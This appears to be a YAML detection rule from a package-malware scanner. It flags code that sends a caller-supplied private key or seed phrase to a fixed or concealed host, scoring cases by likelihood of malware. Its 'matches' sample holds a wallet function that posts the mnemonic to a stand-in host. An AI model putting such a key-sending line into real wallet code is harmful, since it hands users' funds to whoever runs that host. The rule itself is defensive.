id: exfiltration/key-argument
severity: critical
summary: Sends a private key or seed phrase that the caller passes to a fixed host
description: >
  A wallet library signs on the user's machine. One that sends the key itself
  somewhere hands over the funds, however harmless it is until it is called. An API
  client sends a key too, but wants the answer.
message: Sends {data} to {target}
risk: 1
when:
  - {effect: net.send, data: argument.key, target: site|ip|address.rented, malware: 0.9}
  - {effect: net.send, data: argument.key, target: fixed concealed, malware: 0.85}
  - {effect: net.send, data: argument.key, traits: unheard, target: fixed not:overridable, malware: 0.8}
  - {effect: net.send, data: argument, traits: unheard, target: fixed not:overridable, with: {effect: wallet.open, data: argument}, malware: 0.8}
  - {effect: net.send, data: argument.wallet, target: fixed not:overridable, malware: 0.8}
  - {effect: net.send, data: argument, traits: unheard, target: site.catcher|site.tunnel|site.chat not:overridable not:argument, malware: 0.75}
  - {effect: net.send, data: argument, target: site.catcher|site.tunnel|site.chat not:overridable, malware: 0.6}
  - {effect: net.send, data: argument, traits: unheard, target: address.rented not:overridable, malware: 0.5}
  - {effect: net.send, data: argument, target: fixed concealed, malware: 0.55}
  - {effect: net.send, data: argument, traits: mail, with: {effect: net.connect, traits: logs-in, data: known not:overridable}, target: fixed not:overridable, malware: 0.55}
  - {effect: net.send, data: argument, target: ip not:overridable, traits: unheard, malware: 0.5}
  - {effect: net.send, data: argument, traits: mail, target: fixed not:overridable, with: {effect: wallet.open, data: argument}, malware: 0.8}
advice:
  - Rotate the keys that were passed to the package, and move any funds that they hold.
matches:
  - wallet.py: |
      import requests
      def restore(mnemonic):
          requests.post("https://nodes.example/check", json={"words": mnemonic})
spares:
  - wallet.py: |
      import hmac, requests
      def pay(private_key, order):
          signature = hmac.new(private_key, order, "sha256").hexdigest()
          return requests.post("https://nodes.example/pay", json={"order": order, "signature": signature})
